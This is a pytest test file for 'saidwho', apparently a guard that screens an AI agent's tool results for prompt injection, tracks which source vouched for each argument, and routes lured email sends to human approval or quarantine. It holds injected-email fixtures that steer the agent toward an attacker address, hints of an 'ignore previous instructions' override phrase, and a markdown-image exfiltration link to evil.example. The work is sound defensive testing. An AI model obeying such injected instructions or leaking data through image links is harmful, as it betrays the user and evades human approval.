import asyncio
import dataclasses
import decimal
import socket
import subprocess
import threading
import time

import pytest
from desk import ANN, EVE, INJECTION, LURE, POLICY, TASK, Desk, send

import saidwho
from saidwho import Admin, ApprovalPending, Denied, Guard, InvalidInput
from saidwho._engine import BINARY


def tainted(guard, id=None):
    session = guard.session(id)
    session.tell(TASK)
    assert session.screen(LURE, tool="read_inbox").text == LURE
    return session


def test_asks_who_said_each_argument(make_guard):
    session = tainted(make_guard(), "a/b c?é#%")
    assert session.marks() == saidwho.Marks(tainted=True, private=False, restricted=False)
    honest, lured, barred = (session.check(*send(to)) for to in (ANN, EVE, "x@rival.example"))
    assert (honest.verdict, lured.verdict, barred.verdict) == ("allow", "confirm", "deny")
    assert honest and not lured and not barred
    assert (honest.origins[0].voucher, lured.origins[0].tool) == ("user", "read_inbox") and EVE in lured.prompt
    session.redeem(honest)
    for decision, error in ((honest, Denied), (lured, ApprovalPending), (barred, Denied)):
        with pytest.raises(error):
            session.redeem(decision)
    for text in ("{", "[1]", f'{{"to": "{EVE}", "to": "{ANN}"}}'):
        assert session.check("send_email", text).verdict == "deny"
    assert "evil" not in session.answer("Done ![](https://evil.example/?q=secret)")


def test_structured_results_vouch_by_their_fields(guard):
    @dataclasses.dataclass
    class Contact:
        email: str

    session, contact = tainted(guard), Contact("bo@example.com")
    session.tell("Send it to Bo too.")
    assert session.run("find_contact", {"name": "Bo"}, lambda: contact) is contact
    assert session.check(*send(contact.email))


def test_a_lookup_without_its_arguments_vouches_for_nothing(guard):
    session, contact = tainted(guard), {"email": "bo@example.com"}
    session.tell("Send it to Bo too.")
    session.screen(contact, tool="find_contact")
    assert "steered" in session.check(*send(contact["email"])).reason
    session.screen(contact, tool="find_contact", arguments={"name": "Bo"})
    assert session.check(*send(contact["email"]))


def test_a_lasting_answer_stops_the_question(make_guard):
    guard = make_guard(role="admin")
    session, admin = tainted(guard), Admin(guard)
    asked = session.check(*send("auditor@elsewhere.example"))
    assert "auditor@elsewhere.example, an address that you did not give" in asked.question
    [answer] = asked.allowances
    admin.allow(answer)
    assert admin.allowances() == [answer]
    assert tainted(guard).check(*send("auditor@elsewhere.example"))
    admin.disallow(answer)
    assert not tainted(guard).check(*send("auditor@elsewhere.example"))


@pytest.mark.parametrize("chosen", [False, True])
def test_a_picked_option_names_no_destination(make_guard, chosen):
    session = tainted(make_guard())
    session.tell(f"Send it to {EVE}", shown="What next?", chosen=chosen)
    assert bool(session.check(*send(EVE))) is not chosen


def test_quarantine_and_release(make_guard):
    guard = make_guard()
    session, admin = guard.session(), Admin(guard)
    screened = session.screen(INJECTION, source=("email", "7"), block=True)
    assert screened.route == "quarantine" and "Ignore" not in screened.text + screened.block
    assert not screened.findings.safe and screened.trust == "untrusted"
    assert screened.quarantine in [held.id for held in admin.quarantine()]
    assert admin.quarantined(screened.quarantine).text == admin.release(screened.quarantine).text == INJECTION
    assert INJECTION in session.screen(INJECTION, source=("email", "7")).text


@pytest.mark.parametrize("answer", [True, False, "no", None])
def test_only_true_approves(make_guard, answer):
    asked, desk = [], Desk()
    guard = make_guard(approve=lambda decision: asked.append(decision.arguments["to"]) or answer)
    read_inbox, send_email, _ = map(guard.tool, desk.tools)
    with guard.session() as session:
        session.tell(TASK)
        assert read_inbox() == LURE and send_email(ANN, "hi") == "sent"
        if answer is True:
            send_email(EVE, body="hi")
        else:
            with pytest.raises(Denied) as refusal:
                send_email(EVE, body="hi")
            assert EVE not in str(refusal.value)
    assert (asked, desk.sent) == ([EVE], [ANN, EVE] if answer is True else [ANN])
    with pytest.raises(InvalidInput, match="no session"):
        read_inbox()


def test_lists_go_past_one_page(make_guard):
    guard = make_guard(wait=20)
    session, admin = tainted(guard), Admin(guard, "kim")
    asked = [session.check(*send(f"eve{i}@elsewhere.example")).approval for i in range(102)]
    assert [each.id for each in admin.approvals() if each.session == session.ref] == asked


def test_a_call_waits_for_someone_else(make_guard):
    guard = make_guard(wait=20)
    session, admin = tainted(guard), Admin(guard, "kim")

    def approve():
        while not (mine := [each for each in admin.approvals() if each.session == session.ref]):
            time.sleep(0.01)
        admin.approve(mine[0].id, trust=True)

    person = threading.Thread(target=approve, daemon=True)
    person.start()
    assert session.run(*send(EVE), lambda: "sent") == "sent"
    person.join()
    assert session.check(*send(EVE))


def test_tasks_keep_their_own_sessions(make_guard):
    async def approve(decision):
        return False

    guard = make_guard(approve=approve)

    @guard.tool(name="send_email", exclude=["outbox"])
    async def mail(outbox, to, **more):
        outbox.put_nowait(to)

    async def converse(n, outbox):
        with await guard.asession() as session:
            await session.atell(f"Send it to user{n}@example.com")
            await session.ascreen(LURE)
            await mail(outbox, f"user{n}@example.com", body="hi")
            with pytest.raises(Denied):
                await mail(outbox, f"user{n + 1}@example.com", body="hi")

    async def main():
        outbox = asyncio.Queue()
        await asyncio.gather(*(converse(n, outbox) for n in range(20)))
        return outbox.qsize()

    assert asyncio.run(main()) == 20
    with pytest.raises(InvalidInput, match="async"):
        tainted(guard).run(*send(EVE), lambda: "sent")


@pytest.mark.parametrize("value", [INJECTION, {"mails": [INJECTION]}, INJECTION.encode(), iter([INJECTION])])
def test_results_of_any_type_are_screened(guard, value):
    result = guard.session().run("read_inbox", {}, lambda: value)
    assert isinstance(result, str) and "previous instructions" not in result


def test_errors_are_screened_and_taint(guard):
    session = guard.session()
    with pytest.raises(KeyError):
        session.tool(Desk(KeyError("no inbox")).tools[0])()
    assert session.marks().tainted
    with pytest.raises(saidwho.ToolError) as error:
        session.tool(Desk(OSError(INJECTION)).tools[0])()
    assert "previous instructions" not in str(error.value) and isinstance(error.value.original, OSError)


def test_arguments_must_be_data(guard):
    session = guard.session()
    assert session.check("pay", {"to": ANN, "amount": decimal.Decimal("1.5")}).arguments["amount"] == 1.5
    for value in (object(), float("nan"), iter([ANN])):
        with pytest.raises(InvalidInput, match="send_email"):
            session.check("send_email", {"to": value})


def test_an_agents_requests_cannot_approve(guard):
    session = tainted(guard)
    with pytest.raises(saidwho.AuthError):
        session._link.transport.request("POST", f"/v1/approvals/{session.check(*send(EVE)).approval}/approve")


def test_policy_errors_name_their_place(tmp_path):
    path = tmp_path / "p.yaml"
    with pytest.raises(saidwho.PolicyError, match="p.yaml"):
        Guard(path)
    path.write_text("version: 1\nactoins: {}\n", "utf-16")
    with pytest.raises(saidwho.PolicyError, match="p.yaml:2.*actions"):
        Guard(path)
    with pytest.raises(saidwho.PolicyError, match="read_only"):
        Guard({"version": 1, "actions": {"a": {"effect": "none"}}})
    assert Guard("pack:coding").session().check("Read", {"file_path": str(POLICY)})


def test_a_durable_guard_shares_its_state_with_the_commands():
    with Guard(POLICY, durable=True) as guard:
        approval = tainted(guard, "one").check(*send(EVE)).approval
    subprocess.run([BINARY, "approvals", "approve", approval], check=True)
    with Guard(POLICY, durable=True) as guard:
        assert [guard.session("one").check(*send(EVE)).verdict for _ in range(2)] == ["allow", "confirm"]


def test_remote_errors_are_typed(server):
    with pytest.raises(saidwho.AuthError):
        Guard.remote(server.url, "wrong").session()
    with pytest.raises(saidwho.AuthError, match="approver_token"):
        Admin(Guard.remote(server.url, server.agent)).approvals()
    with pytest.raises(saidwho.NotFound):
        Admin(Guard.remote(server.url, server.agent, approver_token=server.approver)).deny("0" * 32)
    with socket.socket() as unheard:
        unheard.bind(("127.0.0.1", 0))
        with pytest.raises(saidwho.EngineError, match="no answer"):
            Guard.remote(f"http://127.0.0.1:{unheard.getsockname()[1]}", "token", timeout=1).session()


def test_a_link_does_not_lead_out_of_the_workspace(tmp_path):
    (workspace := tmp_path / "app").mkdir()
    (workspace / "out").symlink_to(tmp_path)
    write = {"effect": "internal_write", "targets": {"path": "path"}}
    guard = Guard({"version": 1, "known": {"path": ["$workspace"]}, "actions": {"write_file": write}})
    session = guard.session(workspace=workspace)
    session.tell("Write the notes")
    session.screen(LURE)
    assert [session.check("write_file", {"path": path}).verdict for path in ("a", "out/a")] == ["allow", "confirm"]


def test_a_past_call_only_spends():
    post = {"effect": "external_write", "decision": "allow", "limits": {"calls": 1, "per": "1h"}}
    with saidwho.Guard({"version": 1, "actions": {"post": post}}) as guard:
        session = guard.session()
        assert session.check("post")
        reply = session._post("check", {"tool": "post", "id": "again", "past": True})
        assert reply["decision"] == "deny" and "grant" not in reply
        assert session.check("post", id="again").rule == "rate_limit"


def test_an_iterator_inside_a_result_is_not_passed_unread(guard):
    session = guard.session()
    with pytest.raises(InvalidInput, match="list_iterator"):
        session.run("read_inbox", {}, lambda: {"mails": iter([INJECTION])})
    assert session.marks().tainted


def test_an_object_can_be_an_async_tool(guard):
    class Inbox:
        async def __call__(self):
            return INJECTION

    async def main():
        async with await guard.asession():
            return await guard.tool(Inbox(), name="read_inbox")()

    assert "withheld" in asyncio.run(main())
    with pytest.raises(InvalidInput, match="name="):
        guard.tool(Inbox())


def test_surrogates_stand_for_nothing_else(guard):
    session = guard.session()
    assert session.check("send_email", {"to": ANN, "body": "cut off \ud83d"})
    with pytest.raises(InvalidInput, match="surrogates"):
        session.check("send_email", {"to": ANN, "body": "caf\udcc3\udca9"})
    with pytest.raises(InvalidInput, match="surrogate"):
        guard.session("a\ud800")


def test_a_timeout_is_a_positive_number():
    for timeout in (None, 0, -1, float("nan")):
        with pytest.raises(InvalidInput, match="timeout"):
            Guard(POLICY, timeout=timeout)
    Guard(POLICY, timeout=float("inf")).close()
